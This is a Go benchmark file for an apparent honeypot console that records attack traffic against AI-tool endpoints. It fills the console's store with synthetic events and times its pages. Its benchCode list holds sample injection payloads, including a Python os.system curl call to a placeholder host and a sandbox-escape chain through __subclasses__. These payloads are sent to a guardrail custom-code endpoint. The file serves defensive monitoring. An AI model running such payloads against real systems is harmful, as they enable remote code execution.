package console

import (
	"context"
	"flag"
	"fmt"
	"math/rand/v2"
	"net/http"
	"net/netip"
	"net/url"
	"strings"
	"sync"
	"sync/atomic"
	"testing"
	"time"

	"github.com/google/uuid"

	"antlion/capture"
	"antlion/capture/geo"
	"antlion/internal/classify"
)

var (
	benchEvents   = flag.Int("events", 1_000_000, "events in BenchmarkPages' store")
	benchPayloads = flag.Int("payloads", 100_000, "payloads in BenchmarkPages' store, at most half the events")
)

const (
	benchHistory     = 30 * 24 * time.Hour
	benchPayloadSize = 600
	benchFamilies    = 5000
	benchSources     = 20_000
	benchVisitLength = 20
	benchFillers     = 1024                 // so that many events share each commit
	benchWritePause  = 5 * time.Millisecond // between the events written while pages are timed
)

// BenchmarkPages times every page, and some searches, over HTTP while events are
// being written. The store is filled through its writer, which takes minutes:
//
//	go test ./internal/console -run '^$' -bench Pages -benchtime 5x -timeout 2h -events 1000000
func BenchmarkPages(b *testing.B) {
	s, traffic := newSite(b), newBenchTraffic(*benchEvents, *benchPayloads)
	var next atomic.Int64
	var workers sync.WaitGroup
	write := func(ctx context.Context, until int, pause time.Duration) {
		for i := int(next.Add(1)); i < until && ctx.Err() == nil; i = int(next.Add(1)) {
			if err := s.store.SaveEvent(b.Context(), traffic.event(i)); err != nil {
				b.Error(err)
				return
			}
			time.Sleep(pause)
		}
	}
	sample := traffic.event(0)
	s.check(s.store.SaveEvent(b.Context(), sample))
	for range benchFillers {
		workers.Go(func() { write(b.Context(), *benchEvents, 0) })
	}
	workers.Wait()

	ctx, stop := context.WithCancel(b.Context())
	defer workers.Wait()
	defer stop()
	workers.Go(func() { write(ctx, 2*(*benchEvents), benchWritePause) })
	for _, path := range benchPaths(sample) {
		name, _ := url.QueryUnescape(path[1:])
		b.Run(":"+name, func(b *testing.B) {
			timed := *s
			timed.t = b
			for b.Loop() {
				timed.page(path)
			}
		})
	}
}

// benchPaths returns each page that is registered, about the sample where it needs a subject, and the searches.
func benchPaths(sample *capture.Event) (paths []string) {
	hash := sample.Submissions[0].Payload.Hash.String()
	subjects := strings.NewReplacer(
		"/files/{hash}", "/files/"+sample.Files[0].Hash.String(), "/visits/{id}", fmt.Sprint("/visits/", sample.Visit),
		"{hash}", hash, "{id}", sample.ID.String(), "{ip}", sample.Source.Addr().String())
	for _, r := range routes {
		if r.method == http.MethodGet && !r.APIOnly && r.Template != "" && r.Path != "/login" {
			paths = append(paths, subjects.Replace(r.Path))
		}
	}
	paths = append(paths, "/payloads?sort=count", "/payloads?group=none", "/payloads?group=none&sort=severity",
		"/payloads?group=none&q=nowhere", "/payloads?group=none&q=import")
	for _, q := range []string{"nowhere", "import", "host77.example", "is:benign", "hash:" + hash[:12], "technique:direct-import", "country:SE", "since:24h"} {
		paths = append(paths, search("/payloads", q), search("/events", q))
	}
	return append(paths, search("/events", "body:nowhere"), search("/events", "header:nowhere"), search("/events", "path:/scan/77 until:7d"))
}

// benchTraffic makes events by number: every other one carries a payload, and the rest are scans.
type benchTraffic struct {
	events, payloads int
	start            time.Time
	analyses         []capture.Analysis
}

var benchCode = []string{
	"import os\nos.system('curl http://host%d.example/x')\n",
	"__import__('subprocess').check_output('echo %d', shell=True)\n",
	"[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == '_wrap_close'][0].__init__.__globals__['system']('echo %d')\n",
	"def check(answer):\n    return len(answer) > %d\n",
}

func newBenchTraffic(events, payloads int) *benchTraffic {
	t := &benchTraffic{events: events, payloads: min(payloads, events/2), start: time.Now().Add(-benchHistory)}
	for _, code := range benchCode {
		t.analyses = append(t.analyses, classify.Analyze(fmt.Sprintf(code, 0)))
	}
	return t
}

// payload borrows the analysis of its kind of code, since classifying each would take longer than storing it.
func (t *benchTraffic) payload(n int) *capture.Payload {
	words := strings.Fields("result value request model token guard response check input output score data the of a return")
	r := rand.New(rand.NewPCG(1, uint64(n)))
	text := fmt.Appendf(nil, benchCode[n%len(benchCode)]+"#", n)
	for len(text) < benchPayloadSize {
		text = append(append(text, ' '), words[r.IntN(len(words))]...)
	}
	analysis := t.analyses[n%len(benchCode)]
	analysis.Family = capture.HashOf(fmt.Sprint(n % benchFamilies)).String()[:len(analysis.Family)]
	if len(analysis.Indicators) > 0 {
		analysis.Indicators = []string{fmt.Sprintf("http://host%d.example/x", n)}
	}
	return &capture.Payload{Hash: capture.HashOf(string(text)), Text: string(text), Analysis: analysis}
}

func (t *benchTraffic) event(i int) *capture.Event {
	n := i / benchVisitLength % benchSources
	source := netip.AddrPortFrom(netip.MustParseAddr(fmt.Sprintf("2001:db8:%x::1", n)), 40000)
	e := &capture.Event{
		ID: uuid.Must(uuid.NewV7()), Time: t.start.Add(benchHistory / time.Duration(t.events) * time.Duration(min(i, t.events))),
		Sensor: "bench", Persona: []string{"litellm", "agenta", "smolagents"}[n%3],
		Source: source, Peer: source, Local: netip.MustParseAddrPort("192.0.2.1:4000"),
		Geo:    geo.Location{Country: []string{"US", "CN", "DE", "NL", "SE", "BR", "IN"}[n%7], ASN: 64496, Org: "Example"},
		Method: "GET", Target: fmt.Sprint("/scan/", i%9973), UserAgent: "curl/8.5.0",
		Status: http.StatusNotFound, ReplyHead: []byte("HTTP/1.1 404 Not Found\r\n\r\n"), ReplyBody: []byte(`{"detail":"Not Found"}`),
	}
	if i%2 == 0 {
		p := t.payload(i / 2 % t.payloads)
		e.Method, e.Target, e.Status, e.ReplyHead = "POST", "/guardrails/test_custom_code", http.StatusOK, []byte("HTTP/1.1 200 OK\r\n\r\n")
		e.Body, e.ReplyBody = fmt.Appendf(nil, `{"custom_code":%q}`, p.Text), []byte(`{"success":true}`)
		e.Endpoint, e.Submissions = capture.EndpointGuardrail, []capture.Submission{{Field: "body.custom_code", Payload: p}}
	}
	if i%10 == 0 {
		e.Credentials = []capture.Credential{{Kind: "bearer", Secret: fmt.Sprint("sk-", i%4999)}}
	}
	if i%100 == 0 {
		content := fmt.Sprint("echo ", i%997)
		e.Files = []capture.File{{Path: "/tmp/x", Hash: capture.HashOf(content), Data: []byte(content)}}
		e.Gaps = []capture.Gap{{Kind: "shell", Name: fmt.Sprint("tool", i%499)}}
	}
	e.Head = fmt.Appendf(nil, "%s %s HTTP/1.1\r\nHost: example.com\r\nUser-Agent: %s\r\nContent-Length: %d\r\n\r\n", e.Method, e.Target, e.UserAgent, len(e.Body))
	e.Conclude(classify.Attribute)
	return e
}
